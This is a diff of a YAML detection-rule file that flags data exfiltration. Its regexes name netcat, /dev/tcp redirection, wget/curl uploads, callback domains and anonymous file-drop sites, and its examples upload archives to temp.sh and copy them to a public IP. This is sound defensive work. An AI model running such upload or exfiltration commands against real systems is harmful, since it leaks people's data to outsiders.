@@ -11,6 +11,7 @@ indicators:
       - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b|\bping\b.* -p [0-9a-f]{8}'
       # To write nothing there only tries the port.
       - {command: '> ?/dev/(tcp|udp)/', unless_command: '^((echo|printf|:|true|exec|cat < /dev/null|cat /dev/null)( -n)? )?\d?<?> ?/dev/|/(localhost|127\.0\.0\.1)/'}
+      - {line: '<> /dev/tcp/', raw: '>&[3-9]', unless_line: '/dev/tcp/(localhost|127\.0\.0\.1)/'}
       - line: 'networkinformation\.ping\b.*\.send\('
       - command: '^(nc|ncat|netcat|openssl s_client) .* < [^<]|^(cat|dd|gzip|zip|mysqldump|pg_dump) .*\| (nc|ncat|netcat|socat)\b'
         unless_command: 'localhost|127\.0\.0\.1|< /dev/null| -u /|\bunix-| -l\b'
@@ -36,21 +37,24 @@ indicators:
       - {command: &callbacks '\.(oast\.(fun|me|pro|live|site|online)|oastify\.com|burpcollaborator\.net|interact\.sh|dnslog\.(cn|link)|ceye\.io|requestrepo\.com)\b', runs: 'curl|wget|nslookup|dig|host|ping|certutil|iwr|irm|invoke-\w+'}
       - {dns: *callbacks, program: 'curl|wget|nslookup|ping|powershell|certutil|javaw?|w3wp'}
   - name: archive_sent_to_drop_site
-    says: uploaded an archive or a dump to a site that takes files from anyone
+    says: uploaded an archive or a dump to a site that takes files from anyone, or to a public address with no name
     attack: T1567.002
     grade: strong
     example: curl -T a.7z https://temp.sh/
     when:
       - command:
-          - '^(curl|wget|iwr|irm|invoke-\w+) (.* )?(-t|--upload-file|-f|--form|--post-file|-infile)[ =]\S*\.(zip|7z|rar|dmp|sql|dit|hiv|pst)\b'
+          - &sends_archive '^(curl|wget|iwr|irm|invoke-\w+) (.* )?(-t|--upload-file|-f|--form|--post-file|-infile)[ =]\S*\.(zip|7z|rar|dmp|sql|dit|hiv|pst)\b'
           - '\b(temp\.sh|transfer\.sh|file\.io|gofile\.io|bashupload\.com|anonfiles\.com|catbox\.moe|0x0\.st|filebin\.net|pixeldrain\.com|tmpfiles\.org|easyupload\.io|qaz\.im)\b'
+      - command: [*sends_archive, '://\d+\.\d+\.\d+\.\d+']
+        unless_command: &private '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'
+        raw: '(?i:-infile|--post-file)| (-T|-F|--upload-file|--form) '
   - name: copied_to_bare_address
     says: copied files to a public address that has no name
     attack: T1048.002
     grade: medium
     example: scp a.tgz ann@203.0.113.7:a
     when:
-      - {program: 'scp|rsync|sftp', command: '[ @/]\d+\.\d+\.\d+\.\d+(:\S*)?$', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
+      - {program: 'scp|rsync|sftp', command: '[ @/]\d+\.\d+\.\d+\.\d+(:\S*)?$', unless_command: *private}
   - name: cloud_copy
     says: copied data to cloud storage
     attack: T1567.002
